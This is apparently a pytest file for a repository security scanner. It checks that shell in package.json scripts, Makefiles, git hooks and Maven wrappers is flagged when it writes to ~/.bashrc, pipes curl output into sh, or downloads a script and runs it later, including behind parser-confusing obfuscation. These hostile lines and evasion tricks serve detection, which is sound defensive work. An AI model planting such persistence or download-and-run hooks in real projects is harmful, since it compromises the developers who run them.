"""Harm does not pass because it stands beside shell that cannot be read or followed. Nothing here is run."""

import json

import pytest

from gatepost.model.gain import Kind
from gatepost.rules.shared.shell_gains import harmful_gains
from tests.support.rules import judge

HARM = "echo x >> ~/.bashrc"
NUMBERS = " ".join(map(str, range(25)))
MANY_WAYS = f"for a in {NUMBERS}; do for b in {NUMBERS}; do echo $a $b; done; done"


def blocks_as_test_script(script, before="jest"):
    old, new = ({"package.json": json.dumps({"scripts": {"test": text}})} for text in (before, script))
    return any(finding.verdict == "block" for finding in judge(new, old))


@pytest.mark.parametrize(
    "script",
    [
        f"{HARM}\n)",
        f"{HARM}; echo ${{ a }}",
        f"sh -c '('; {HARM}",
        f"echo `(` || {HARM}",
        f"declare -n a=b; {HARM}",
        f"echo ${{a@P}} && {HARM}",
        "echo;" * 20_100 + HARM,
    ],
    ids=lambda script: script[-40:],
)
def test_the_statements_that_can_be_read_are_judged(script):
    assert Kind.PERSISTENCE in {gain.kind for gain in harmful_gains([script])}
    assert blocks_as_test_script(script)


@pytest.mark.parametrize(
    "script",
    [
        f"{MANY_WAYS}; add() {{ for f in $@; do echo x >> $f; done; }}; add a b; add c ~/.bashrc",
        "echo ${a@P} >> ~/.bashrc",
        f"{HARM} #\x01",
    ],
)
def test_what_cannot_be_followed_blocks_at_every_edit(script):
    assert blocks_as_test_script(script)
    assert blocks_as_test_script(script, before="declare -n a=b")


@pytest.mark.parametrize("script", ["FOO=1 jest (", "cat a.log\n)", "for a in 1 2 3; do cat $a > out; done"])
def test_harmless_shell_passes_whether_or_not_it_parses(script):
    assert not blocks_as_test_script(script)


def test_a_download_that_is_run_later_is_seen_past_a_line_that_is_no_shell():
    recipe = "all:\n\tcurl -o setup.sh https://new.invalid/a\n\techo it's here\n\tsh setup.sh\n"
    assert Kind.DOWNLOAD_RUN in {gain.kind for finding in judge({"Makefile": recipe}) for gain in finding.gains}


def test_a_hook_s_danger_is_seen_before_a_syntax_error():
    findings = judge({".husky/pre-commit": "curl https://new.invalid/a | sh\nfi\n"})
    assert "hook.dangerous" in {finding.rule for finding in findings}


@pytest.mark.parametrize(
    ("path", "text", "is_run"),
    [("mvnw", 'a="./b.sh"', False), ("mvnw", "./b.sh", True), ("Makefile", "A=./b.sh", True)],
)
def test_a_wrapper_that_only_names_its_download_does_not_run_it(path, text, is_run):
    findings = judge({path: f'curl -o b.sh "$url"\nfi\n{text}\n'})
    assert (Kind.DOWNLOAD_RUN in {gain.kind for finding in findings for gain in finding.gains}) == is_run
